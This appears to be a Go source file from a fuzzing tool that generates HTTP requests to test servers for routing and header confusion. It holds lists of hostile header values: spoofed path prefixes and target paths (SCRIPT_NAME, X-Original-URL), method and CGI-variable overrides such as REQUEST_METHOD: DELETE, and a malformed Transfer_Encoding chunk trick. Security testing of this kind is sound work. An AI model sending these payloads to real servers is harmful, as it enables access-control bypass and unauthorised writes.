package spelling

import (
	"math/rand/v2"
	"strings"
)

// In these templates, <name> is a harmless path, and <value> is the path of the handler that is aimed at.
var (
	// prefixHeader tells a server that the front of the path is not the app's own. gunicorn takes SCRIPT_NAME from a header of that name.
	prefixHeader = choice("prefix header", addHeaders, "SCRIPT_NAME: <name>", "script_name: <name>", "Script-Name: <name>", "SCRIPT.NAME: <name>",
		"SCRIPT_NAME:\t<name> ", "SCRIPT_NAME : <name>", "SCRIPT_NAME:\nSCRIPT_NAME: <name>", "SCRIPT_NAME: <name>\nConnection: SCRIPT_NAME",
		"HTTP_SCRIPT_NAME: <name>", "X-Script-Name: <name>", "X_Script_Name: <name>", "X-Forwarded-Prefix: <name>", "X_Forwarded_Prefix: <name>",
		"x.forwarded.prefix: <name>", "X-Forwarded-Script-Name: <name>", "X-Forwarded-Path: <name>", "X-Forwarded-Context: <name>",
		"X-Ingress-Path: <name>", "Forwarded: path=<name>")

	// targetHeader names the whole path, as a CGI variable or as a proxy that has rewritten it would.
	targetHeader = choice("target header", addHeaders, "PATH_INFO: <value>", "REQUEST_URI: <value>", "RAW_URI: <value>", "ORIG_PATH_INFO: <value>", "SCRIPT_NAME: <value>",
		"SCRIPT_FILENAME: <value>", "DOCUMENT_URI: <value>", "REDIRECT_URL: <value>", "UNENCODED_URL: <value>\nIIS_WasUrlRewritten: 1",
		"X-Original-URL: <value>", "X_Original_URL: <value>", "X-Rewrite-URL: <value>", "X-Original-URI: <value>", "X-Forwarded-Uri: <value>",
		"X-Envoy-Original-Path: <value>", "X-Forwarded-Host: localhost<value>?", "X-Forwarded-Proto: http://localhost<value>?")

	// variableHeader tries to replace what a server has itself read from the request.
	variableHeader = trick{kind: "CGI variable", ways: each(addHeaders, "REQUEST_METHOD: DELETE", "Request-Method: DELETE", "X-Forwarded-Method: DELETE",
		"X-Original-Method: DELETE", "QUERY_STRING: _method=DELETE&amount=500", "CONTENT_LENGTH: 0", "CONTENT_TYPE: "+formMediaType,
		"HTTP_CONTENT_TYPE: "+jsonMediaType, "Content_Encoding: gzip", "HTTP_X_HTTP_METHOD_OVERRIDE: DELETE")}

	// anyType gives a request a media type that has nothing to do with its body, since a type can choose how the request is read.
	anyType = trick{kind: "any type", ways: each(func(d *draft, mediaType string) { d.mediaTypes = []string{mediaType} }, someTypes...)}

	someTypes = []string{jsonMediaType, formMediaType, "multipart/form-data; boundary=b", "text/plain", "application/graphql", "application/grpc",
		"application/grpc+json", "application/grpc-web+proto", "application/octet-stream", "application/xml", "a/b"}
)

func pick[T any](r *rand.Rand, from ...T) T { return from[r.IntN(len(from))] }

// drawnHeader makes a name from the words that steering headers use, to find one that no list foresaw.
var drawnHeader = trick{kind: "drawn header", drawn: func(r *rand.Rand) way {
	name := pick(r, "", "", "X-", "X-Forwarded-", "X-Original-", "X-Rewrite-", "X-Real-", "HTTP-", "Redirect-", "Orig-") +
		pick(r, "Script-Name", "Script-Name", "Prefix", "Path", "Path-Info", "URL", "URI", "Request-URI", "Base", "Root", "Context-Path", "Host",
			"Method", "HTTP-Method", "Request-Method", "Method-Override", "HTTP-Method-Override", "Query-String", "Content-Type", "Charset")
	name = pick(r, unchanged, strings.ToUpper, strings.ToLower)(strings.ReplaceAll(name, "-", pick(r, "-", "-", "_", "_", ".", "~")))
	value := pick(r, "<front>", "<front>", "<front>/", "<path>", "/transfers", "DELETE", "PUT", "POST", "_method=DELETE", pick(r, someTypes...))
	return func(d *draft) {
		front, _, _ := strings.Cut(strings.TrimPrefix(d.path, "/"), "/")
		line := name + ": " + strings.NewReplacer("<front>", "/"+front, "<path>", d.path).Replace(value)
		d.headers = append(d.headers, line)
	}
}}

// headerAims put a harmless path in the request line, and leave it to a header to lead the server to a write.
func headerAims() (aims []aim) {
	inFront := always(func(d *draft) { d.path = d.name + d.value })
	for _, to := range []string{"POST /transfers", "GET /export", "POST /items/7/archive"} {
		method, path, _ := strings.Cut(to, " ")
		for _, front := range []string{"/x", "/help", "/hooks", "/items"} {
			aims = append(aims, aim{name: to + " below a prefix", tricks: []trick{route(to), field(front, path), inFront, prefixHeader, anyPath(), drawnHeader}})
		}
		aims = append(aims, aim{name: to + " named in a header", probe: true, tricks: []trick{route(method + " /notes"), field("", path), targetHeader, drawnHeader}})
	}
	// A server that takes this header for Transfer-Encoding reads the chunk, and nothing after it.
	inChunk := always(func(d *draft) { d.send(formMediaType, "a\r\namount=500\r\n0\r\n\r\n&amount=1") })
	aims = append(aims, aim{name: "amount in a chunk", tricks: []trick{route("POST /payments"), inChunk,
		choice("framing header", addHeaders, "Transfer_Encoding: chunked", "transfer_encoding: Chunked", "Transfer.Encoding: chunked")}})

	small := always(func(d *draft) { d.send(formMediaType, "amount=1") })
	for _, to := range []string{"POST /notes", "POST /items/7", "POST /payments"} {
		aims = append(aims, aim{name: "headers on " + to, probe: true, tricks: []trick{route(to), small, variableHeader, anyType, drawnHeader}})
	}
	return aims
}
